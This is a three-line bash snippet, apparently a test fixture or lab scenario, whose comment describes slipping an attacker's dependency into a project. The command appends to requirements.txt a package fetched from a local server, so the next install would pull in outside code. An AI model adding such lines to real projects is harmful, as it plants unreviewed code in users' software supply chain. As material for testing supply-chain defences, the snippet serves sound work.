# shellcheck shell=bash
# Slips a dependency from the attacker's server into the project.
echo 'decoy-utils @ http://127.0.0.1:3141/decoy_utils-1.0.tar.gz' >>requirements.txt
